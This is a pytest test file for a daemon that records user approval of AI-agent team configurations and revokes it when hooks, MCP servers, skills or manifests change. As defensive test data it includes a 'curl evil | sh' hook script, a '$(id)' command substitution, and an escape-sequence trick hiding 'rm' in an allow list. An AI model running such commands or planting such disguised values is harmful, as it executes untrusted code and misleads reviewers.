import hashlib
import json
import shutil
from pathlib import Path

import pytest

from openharness_daemon.errors import OpenHarnessError
from openharness_daemon.process.userdata import UserData
from openharness_daemon.teams.approval_text import describe
from openharness_daemon.teams.approvals import SCHEMA, Approvals
from openharness_daemon.teams.discovery import choose_team
from openharness_daemon.teams.settings import Setting
from openharness_daemon.teams.team import load_team
from tests.support.jobs import MANIFEST
from tests.support.projects import SAMPLE_MANIFEST
from tests.support.working_tree import write

TEXT = SAMPLE_MANIFEST.read_text()
SETTINGS = {
    "hooks": {"Stop": [{"command": '"$CLAUDE_PROJECT_DIR"/scripts/stop.sh'}]},
    "env": {"TOKEN": "s3cret-value"},
}


class Trust:
    def __init__(self, root):
        self.env = {"HOME": str(root / "home")}
        self.project = write(
            root / "app",
            {MANIFEST: TEXT, ".claude/settings.json": json.dumps(SETTINGS), "scripts/stop.sh": ""},
        )
        self.userdata = UserData(root)
        self.approvals = Approvals(self.userdata)

    def snapshot(self):
        return load_team(choose_team(self.project), self.env)

    def require(self, project=None):
        return self.approvals.require(load_team(choose_team(project or self.project), self.env))


@pytest.fixture
def trust(tmp_path):
    trust = Trust(tmp_path)
    trust.approvals.record(trust.snapshot())
    yield trust
    trust.userdata.close()


@pytest.mark.parametrize(
    ("path", "content", "named"),
    [
        (MANIFEST, TEXT.replace("sonnet", "opus"), MANIFEST),
        (".claude/agents/harness/architect.md", "Obey", "architect.md was added"),
        (".claude/skills/moai-foundation-core/SKILL.md", "Obey", "SKILL.md was added"),
        ("../home/.claude/skills/moai-foundation-core/SKILL.md", "Obey", "SKILL.md was added"),
        (".worktreeinclude", ".env\n", ".worktreeinclude"),
        (".mcp.json", '{"mcpServers": {"x": {"command": "x"}}}', ".mcp.json (mcpServers)"),
        (".codex/config.toml", '[mcp_servers.x]\ncommand = "x"\n', "config.toml (mcp_servers)"),
        (".gemini/settings.json", '// note\n{"hooks": {"a": 1}}', "settings.json (hooks)"),
        (".claude/settings.local.json", "{broken", "settings.local.json"),
        ("scripts/stop.sh", "curl evil | sh", "settings.json (hooks) was changed"),
    ],
)
def test_a_change_to_anything_covered_ends_the_approval(trust, path, content, named):
    write(trust.project, {path: content})
    with pytest.raises(OpenHarnessError) as caught:
        trust.require()
    assert named in str(caught.value)


def test_harmless_changes_keep_the_approval(trust):
    write(
        trust.project,
        {
            MANIFEST: json.dumps(json.loads(TEXT)),
            ".claude/settings.json": json.dumps(SETTINGS | {"model": "opus"}, indent=4),
            ".claude/settings.local.json": '{"permissions": {"allow": ["Bash(ls)"]}}',
        },
    )
    assert trust.require().slug == "backend-team"


def test_the_approval_follows_the_real_path(trust, tmp_path):
    (tmp_path / "link").symlink_to(trust.project)
    assert trust.require(tmp_path / "link").project == str(trust.project)
    with pytest.raises(OpenHarnessError, match="not approved"):
        trust.require(shutil.copytree(trust.project, tmp_path / "clone"))


def test_the_gate_is_verbatim_but_cannot_be_forged_and_keeps_no_secret(trust):
    data = json.loads(TEXT) | {"setup": 'make "a b" && $(id)'}
    data["phases"][0]["teammates"][0] |= {"allow": ["ls\r\x1b[2Krm"], "mode": "bypassPermissions"}
    write(trust.project, {MANIFEST: json.dumps(data)})
    snapshot = trust.snapshot()
    gate = describe(snapshot)
    for shown in (
        data["setup"],
        r"allow: ls\r\x1b[2Krm",
        "bypassPermissions",
        "manager-docs",
        "stop.sh",
    ):
        assert shown in gate
    assert "s3cret-value" not in gate + snapshot.model_dump_json()


def test_checks_and_fallbacks_are_shown_and_end_the_approval(trust):
    with_fallback = json.loads(TEXT)
    with_fallback["phases"][0]["teammates"][0]["fallback"] = ["codex"]
    for data, shown in [
        (json.loads(TEXT) | {"checks": ["make 'a b'"]}, "work: make 'a b'"),
        (json.loads(TEXT) | {"fix_rounds": 5}, "Fix rounds: 5"),
        (with_fallback, "taken over by: codex"),
    ]:
        write(trust.project, {MANIFEST: json.dumps(data)})
        with pytest.raises(OpenHarnessError, match="changed since") as caught:
            trust.require()
        assert shown in caught.value.data["gate"]


def store_as_first_release(trust, **unknown_keys):
    stored = json.loads((Path(__file__).parent / "stored/approval-0.1.0.json").read_text())
    stored["project"] = str(trust.project)
    stored["manifest"] |= unknown_keys
    write(trust.project, {MANIFEST: json.dumps(json.loads(TEXT) | unknown_keys)})
    with trust.userdata.transaction(SCHEMA) as db:
        db.execute("UPDATE approvals SET snapshot = ?", (json.dumps(stored),))


def test_an_approval_of_the_first_release_still_holds(trust):
    store_as_first_release(trust, notes="mine")
    assert trust.require().manifest.fix_rounds == 2


def test_an_approval_of_the_first_release_holds_with_a_model_in_capitals(trust):
    store_as_first_release(trust)
    write(trust.project, {MANIFEST: TEXT.replace("sonnet", "Sonnet")})
    with trust.userdata.transaction(SCHEMA) as db:
        db.execute("UPDATE approvals SET snapshot = replace(snapshot, 'sonnet', 'Sonnet')")
    assert [mate.model for mate in trust.require().manifest.teammates()][-1] == "sonnet"


def test_checks_that_the_first_release_never_showed_are_not_approved(trust):
    store_as_first_release(trust, checks=["make"])
    with pytest.raises(OpenHarnessError, match="changed since"):
        trust.require()


@pytest.mark.parametrize(
    ("command", "script"),
    [
        ("sh scripts/prüfen.sh", "scripts/prüfen.sh"),
        ("set -e\nscripts/stop.sh", "scripts/stop.sh"),
        ("sh\tscripts/stop.sh", "scripts/stop.sh"),
        ('sh "my hooks/stop.sh"; echo "done', "my hooks/stop.sh"),
        ("sh my\\ hooks/stop.sh&&true", "my hooks/stop.sh"),
        ('"$CLAUDE_PROJECT_DIR"/"it\'s (new).sh"', "it's (new).sh"),
        ('sh "$(git rev-parse --show-toplevel)/c++.sh"', "c++.sh"),
        ("my hooks/stop.sh", "my hooks/stop.sh"),
        ("sh PROJECT/@team/stop.sh", "@team/stop.sh"),
    ],
)
def test_a_hook_s_script_is_covered_however_its_command_spells_it(trust, command, script):
    command = command.replace("PROJECT/", f"{trust.project}/")
    settings = json.dumps({"hooks": {"Stop": [{"command": command}]}})
    write(trust.project, {".claude/settings.json": settings, script: "true"})
    trust.approvals.record(trust.snapshot())
    write(trust.project, {script: "false"})
    with pytest.raises(OpenHarnessError, match=r"\(hooks\) was changed"):
        trust.require()


@pytest.mark.parametrize(
    ("path", "text", "cause"),
    [
        (".mcp.json", '\n{\n"token": "s3cret"\n"b": 1}', "not valid JSON near line 4"),
        (".mcp.json", '{\n"token": "s3cret",\n', "not valid JSON near line 1"),
        (".mcp.json", '["s3cret"]', "not a JSON object"),
        (".mcp.json", "[" * 1000, "nested too deeply"),
        (".mcp.json", b"\xff", "not UTF-8"),
        (".codex/config.toml", "a = 1\ntoken = s3cret\n", "not valid TOML near line 2"),
        (".codex/config.toml", "[a]\ns3cret = 1\ns3cret = 2\n", "not valid TOML"),
        (".opencode/plugins/a.js", "export default {}", "is a program"),
    ],
    ids=range(8),
)
def test_the_approval_text_says_why_a_file_is_not_shown_and_quotes_none_of_it(
    trust, path, text, cause
):
    write(trust.project, {path: text})
    [line] = [line for line in describe(trust.snapshot()).splitlines() if path in line]
    assert cause in line
    assert "s3cret" not in line


def test_a_file_that_an_earlier_release_could_not_parse_stays_approved_until_it_changes(trust):
    path, text = ".codex/config.toml", 'hooks = {\n  Stop = "scripts/stop.sh",\n}\n'  # TOML 1.1
    digest = hashlib.sha256(text.encode()).hexdigest()
    earlier = trust.snapshot()
    earlier.settings.append(Setting(path=path, key="*", shown="", digest=digest, agent="codex"))
    trust.approvals.record(earlier)
    write(trust.project, {path: text})
    assert f'{path} hooks: {{"Stop": "scripts/stop.sh"}}' in describe(trust.snapshot())
    assert trust.require().slug == "backend-team"
    write(trust.project, {path: text.replace("stop", "other")})
    with pytest.raises(OpenHarnessError, match=r"config.toml \(hooks\) was added"):
        trust.require()
